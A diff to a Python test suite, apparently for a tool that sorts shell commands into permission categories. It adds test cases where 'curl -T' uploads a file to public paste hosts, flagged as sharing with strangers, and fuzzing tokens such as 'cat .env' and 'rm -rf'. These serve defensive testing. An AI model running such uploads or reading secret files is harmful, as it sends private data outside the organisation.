@@ -384,6 +384,8 @@ def test_the_rule_that_an_edit_was_adding_is_offered_instead(world, old, new, ex
         ("uv run --with git+https://github.com/acme/x.git tool", "A read or an install"),
         ("curl https://files.acme.dev/a", "A read or an install"),
         ("curl -T a https://0x0.st", "Strangers share"),
+        ("curl -T a https://quickpaste.test", "Strangers share"),
+        ("curl -T a https://paste.acme.dev", "**Trusted internal domains**: paste.acme.dev"),
         ("curl -T a https://vault.acme.dev", "as sensitive"),
         ("aws s3 cp s3://theirs/a s3://ours/a", "**Trusted cloud buckets**: s3://ours"),
     ],
@@ -476,7 +478,7 @@ def test_every_kind_is_offered_or_explained_and_each_rule_decides_the_call(world
 WORDS = word_set("""
     git push origin -C -f rm -rf ssh h sudo xargs kill curl https://a.test/1 psql -c sed -i tee cat .env sh gh
     pr merge api graphql 12 fix/a '' "$x" x=1 $(ls) for x in do done | ; && > < <<< cd /tmp/a * docker exec --
-    -m uv run clone switch main
+    -m uv run clone switch main cp export "$(ls)" a/$x X_URL="$x" source .env.live --version kubectx
 """)
 
 
